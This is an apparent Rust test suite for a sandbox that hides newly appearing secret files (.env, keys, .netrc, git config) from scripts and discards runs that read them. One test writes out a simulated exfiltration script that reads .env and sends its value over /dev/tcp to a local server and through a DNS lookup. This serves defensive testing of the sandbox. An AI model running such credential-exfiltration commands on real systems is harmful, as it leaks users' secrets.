//! Blocked files that appear on the host while a script runs.

use std::process::{Child, Output};
use std::time::{SystemTime, UNIX_EPOCH};

use rustix::process::Signal;
use serde_json::Value;

use crate::servers::Server;
use crate::world::*;

/// Starts `blitz exec` with `options`, and returns once `setup` has run. `script` runs after a line of input.
fn start_script(w: &World, options: &str, setup: &str, script: &str) -> Child {
    let code = format!("{setup}\necho ready; read -r line\n{script}");
    let mut command = w.blitz(format!("exec {options} -- bash -c"));
    let pipe = std::process::Stdio::piped;
    let mut run = command.arg(code).stdin(pipe()).stdout(pipe()).stderr(pipe()).spawn().unwrap();
    assert_eq!(next_line(&mut run), "ready");
    run
}

/// Keeps the daemon stopped until it is dropped, which a panic does too.
struct DaemonPause(u32);

impl DaemonPause {
    fn new(w: &World) -> Self {
        let pid = w.daemon_pid();
        kill(pid, Signal::STOP);
        Self(pid)
    }
}

impl Drop for DaemonPause {
    fn drop(&mut self) {
        kill(self.0, Signal::CONT);
    }
}

fn get_last_record(w: &World) -> Value {
    w.json(["runs", "show", text(&w.json("runs list --limit 1")[0]["run_id"])])
}

/// Runs `host_script` and then `script` while the daemon is stopped, so that it can hide nothing in between.
fn run_before_daemon_reacts(w: &World, options: &str, setup: &str, host_script: &str, script: &str) -> Output {
    // The overlay caches a failed lookup, so each poll uses a new name.
    let wait = "until now=${EPOCHREALTIME/./}; test -e signals/${now::-5}; do sleep 0.05; done";
    w.host_sh("rm -rf signals; mkdir signals");
    let mut run =
        start_script(w, options, setup, &format!("echo polling; {wait}\n{script}\n: > finished; read -r line"));
    std::io::Write::write_all(run.stdin.as_mut().unwrap(), b"\n").unwrap();
    assert_eq!(next_line(&mut run), "polling");
    let pause = DaemonPause::new(w);
    w.host_sh(host_script);
    eventually("the script has written `finished`", || {
        let decisecond = SystemTime::now().duration_since(UNIX_EPOCH).unwrap().as_millis() / 100;
        (1..10).for_each(|offset| drop(w.write(format!("signals/{}", decisecond + offset), "")));
        w.sandbox_processes().iter().any(|process| process.join("cwd/scratch/workspace/upper/finished").exists())
    });
    drop(pause);
    feed(run, b"\n")
}

#[track_caller]
fn assert_run_discarded(w: &World, output: &Output) {
    assert_eq!((output.status.code(), lossy(&output.stdout)), (Some(125), String::new()), "{output:?}");
    let record = get_last_record(w);
    expect!(record, "status": "failed", "error/code": "BLOCKED_FILE_EXPOSED", "changes": [], "output_files": []);
    let logs = w.output(["runs", "logs", text(&record["run_id"])]);
    assert_lacks(&format!("{output:?} {logs:?} {record}").to_uppercase(), "MARKER");
}

on_each_backend! {
    fn new_blocked_files_are_hidden_and_the_run_keeps_its_work(w) {
        w.host_sh("mkdir -p sub old/keys moving .git ../data ../outside/a; echo MARKER | tee old/keys/a.pem .npmrc .pypirc saved.key
            echo MARKER | tee ../outside/a/b.key ../outside/file; echo '[core]' > .git/config");
        let data = w.root.join("data");
        let paths = format!(
            ".env .env.local sub/x.pem renamed.key saved.key link backup new/deep/.env absent/.env moved_in/a/b.key \
             moved/keys/a.pem moving/.env target .git/config .git/config.lock new/.git/config {}/.env",
            data.display()
        );
        let setup = "test -e .env.local; test -e absent; test -d sub; test -d moving";
        let script = format!("cat {paths} 2>/dev/null; echo own > .env.local; cat .env.local; echo work > sub/result");
        let run = start_script(w, &format!("--read {}", data.display()), setup, &script);
        w.host_sh("mkdir -p new/deep new/.git absent; mv moving ../outside/gone
            echo MARKER | tee .env .env.local sub/x.pem new/deep/.env absent/.env ../data/.env ../outside/gone/.env tmp
            mv tmp saved.key; mv ../outside/file renamed.key; ln .npmrc link; mv .pypirc backup; mv old moved
            mkdir moved_in; mv ../outside/a moved_in; ln -s ../target sub/.env; echo MARKER > target
            printf '[http]\\nextraheader = MARKER\\n' | tee -a .git/config .git/config.lock new/.git/config");
        assert_eq!(w.host_sh(&format!("cat {paths} ../outside/gone/.env || true")).matches("MARKER").count(), 17);
        assert_eq!(succeeded(feed(run, b"\n")), "[core]\nown\n");
        let record = get_last_record(w);
        expect!(record, "changes": [{"path": "sub/result", "kind": "added"}]);
        assert_eq!(column(&record["left_out"], "path"), [".env.local"]);
    }
}

fn nothing_leaves_a_run_that_read_a_new_blocked_file(w: &mut World) {
    let server = Server::start(w, "server", &[]);
    let options = format!("--yes --allow-host localhost:{}", server.port);
    let setup = format!(
        "exec 3<>/dev/tcp/localhost/{}; printf 'GET / HTTP/1.1\\r\\n\\r\\n' >&3; read -r line <&3",
        server.port
    );
    let script = "value=$(cat .env) && echo $value | tee copy $SKILL_OUTPUT/copy /dev/stderr
        printf 'GET /%s HTTP/1.0\\r\\n\\r\\n' $value >&3
        { until test -e finished; do :; done; getent hosts $value.example.test; } &";
    let output = run_before_daemon_reacts(w, &options, &setup, "echo MARKER > .env", script);
    assert_run_discarded(w, &output);
    assert_eq!((server.requests().len(), w.has(".blitz/skill-output")), (1, false));
}

mod nothing_leaves_a_run_that_read_a_new_blocked_file {
    on_each_backend!(@tests nothing_leaves_a_run_that_read_a_new_blocked_file: gvisor gvisor_2022 bubblewrap landlock);
}

#[test]
fn a_read_is_detected_under_any_name_and_after_deletion() {
    let w = World::new();
    w.host_sh("mkdir moving ../data; echo MARKER > .netrc");
    let read_option = format!("--read {}", w.root.join("data").display());
    for (setup, host_script, script) in [
        ("", "mkdir -p a/b; echo MARKER > a/b/.env", "cat a/b/.env; rm -r a"),
        ("", "echo MARKER > deleted.key", "cat deleted.key; rm deleted.key"),
        ("", "ln .netrc link", "cat link"),
        ("", "echo MARKER > ../data/.env", "cat ../data/.env"),
        ("test -e draft", "echo MARKER > draft; mv draft .env", "cat draft"),
        ("test -d moving", "mv moving ../gone; echo MARKER > ../gone/.env", "cat moving/.env"),
    ] {
        w.write("draft", "");
        assert_run_discarded(&w, &run_before_daemon_reacts(&w, &read_option, setup, host_script, script));
    }
}

#[test]
fn after_an_inotify_overflow_only_a_run_that_read_the_file_fails() {
    let w = World::new();
    let queue_length: usize = w.read("/proc/sys/fs/inotify/max_queued_events").trim().parse().unwrap();
    let flood = format!("for n in $(seq {}); do : > f1 > f2; done", queue_length.min(200_000) / 2);
    let output = run_before_daemon_reacts(&w, "", "", &format!("{flood}; echo MARKER > a.key"), "cat a.key");
    assert_run_discarded(&w, &output);

    let run = start_script(&w, "", "", "cat b.key 2>/dev/null; echo work | tee result");
    let pause = DaemonPause::new(&w);
    w.host_sh(&format!("{flood}; echo MARKER > b.key"));
    drop(pause);
    assert_eq!(succeeded(feed(run, b"\n")), "work\n");
    expect!(get_last_record(&w), "changes": [{"path": "result", "kind": "added"}]);
}

#[test]
fn without_inotify_the_view_is_a_copy() {
    let mut w = World::new();
    // The limit is that of the new user namespace alone.
    let start = "echo 0 > /proc/sys/user/max_inotify_watches; exec unshare -U --map-user 1000 --map-group 1000 \"$0\"";
    w.start_daemon(&["unshare", "-Ur", "sh", "-ec", start]);
    let run = start_script(&w, "", "", "cat .env 2>/dev/null; echo finished");
    w.write(".env", "MARKER\n");
    assert_eq!(succeeded(feed(run, b"\n")), "finished\n");
    assert_has(&get_last_record(&w)["protections"].to_string(), "workspace-copy");
}

/// Seeded sequences of host operations, each followed by an attempt to read every file.
#[test]
fn random_host_operations_expose_nothing() {
    const OPERATIONS: [&str; 7] = [
        "mkdir -p $a; echo MARKER > $a/$n.key",
        "mkdir -p $a; echo MARKER > ../staged; mv ../staged $a/.env",
        "mkdir -p $a ../tree/$b; echo MARKER > ../tree/$b/.env; mv ../tree $a/tree$n",
        "mkdir -p $a; ln .netrc $a/link$n",
        "mkdir -p $a; mv $a moved$n",
        "rm -rf $a",
        "mkdir -p $a; echo public > $a/file$n",
    ];
    const DIRECTORIES: [&str; 4] = ["a", "b", "a/b", "b/c/d"];
    let w = World::new();
    w.write(".netrc", "MARKER\n");
    let mut state: usize = std::env::var("SEED").map_or(1, |seed| seed.parse().unwrap());
    let mut choose = |choices: &[&'static str]| {
        state = state.wrapping_mul(6_364_136_223_846_793_005).wrapping_add(1);
        choices[(state >> 33) % choices.len()]
    };
    for sequence in 0..4 {
        let mut run = start_script(&w, "", "", "while grep -rsh MARKER .; echo searched; read -r line; do :; done");
        for number in sequence * 10..sequence * 10 + 10 {
            let (first, second) = (choose(&DIRECTORIES), choose(&DIRECTORIES));
            let operation = format!("a={first} b={second} n={number}; {}", choose(&OPERATIONS));
            w.host_sh(&operation);
            std::io::Write::write_all(run.stdin.as_mut().unwrap(), b"\n").unwrap();
            assert_eq!(next_line(&mut run), "searched", "after {operation}: {}", get_last_record(&w));
        }
        succeeded(feed(run, b""));
        expect!(get_last_record(&w), "changes": [], "left_out": []);
    }
}
